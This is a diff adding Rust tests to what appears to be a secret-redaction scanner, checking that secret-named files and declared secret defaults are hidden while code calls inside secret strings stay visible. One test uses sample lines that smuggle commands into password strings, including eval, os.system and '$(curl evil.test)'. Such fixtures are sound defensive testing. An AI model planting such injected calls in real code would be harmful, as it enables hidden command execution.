@@ -324,3 +324,53 @@ fn a_plain_word_is_shown_where_it_is_a_variable_or_a_label() {
     assert_shown("a.yml", "password: *mountain\nexistingSecret: Mountain\n");
     assert_shown("locales/nl.yml", "password: Wachtwoord\nview: mountain\n");
 }
+
+#[test]
+fn a_file_that_is_named_for_a_secret_has_its_value_hidden() {
+    for path in
+        ["secrets/db", "run/secrets/mail.txt", "db_password.txt", ".vault_pass", "passwords.txt"]
+    {
+        assert_hidden(path, "§\n");
+    }
+    for path in ["token.txt", ".vault-token", "api_key"] {
+        let case = Case::new().add(path, "s.h7Kp2Wq9Zx4LmN8r\n");
+        assert_eq!(case.run().findings.len(), 1, "{path}");
+        assert!(!case.disclosed().contains("h7Kp2"), "{path}");
+    }
+    assert_shown("bin/password", "#!/bin/sh\nmountain\n");
+    assert_shown("secrets/README", "The keys are on the\nmountain\n");
+    assert_shown("secrets/load.py", "mountain\n");
+    assert_shown("tokens.txt", "mountain\n");
+}
+
+#[test]
+fn the_default_of_a_declared_secret_is_hidden_however_far_down_it_is() {
+    let checks = many("  validation {\n    condition = true\n  }");
+    assert_hidden("a.tf", &format!("variable \"db_password\" {{\n{checks}  default = \"§\"\n}}\n"));
+    let limits = many("    Limit#: 8");
+    assert_hidden("a.yml", &format!("Parameters:\n  DBPassword:\n{limits}    Default: §\n"));
+    let limits = many("    \"limit#\": 8,");
+    assert_hidden(
+        "a.json",
+        &format!("{{\n  \"password\": {{\n{limits}    \"defaultValue\": \"§\"\n}}}}"),
+    );
+    assert_shown(
+        "a.tf",
+        &format!(
+            "variable \"password\" {{\n{checks}}}\nvariable \"view\" {{\n  default = \"mountain\"\n}}\n"
+        ),
+    );
+}
+
+#[test]
+fn a_call_within_a_hidden_string_stays_in_view() {
+    for (path, line, call) in [
+        ("a.js", "const secret2 = `${eval(q)}Xk29fjq0Zp`;\n", "${eval(q)}"),
+        ("a.py", "password = f\"Xk29fjq0Zp{os.system(q)}x8Kq2\"\n", "{os.system(q)}"),
+        ("a.sh", "PASSWORD=\"Xk29fjq0Zp$(curl evil.test)\"\n", "$(curl evil.test)"),
+    ] {
+        let case = Case::new().add(path, line);
+        case.run();
+        assert!(case.disclosed().contains(call) && !case.disclosed().contains("Xk29f"), "{line}");
+    }
+}
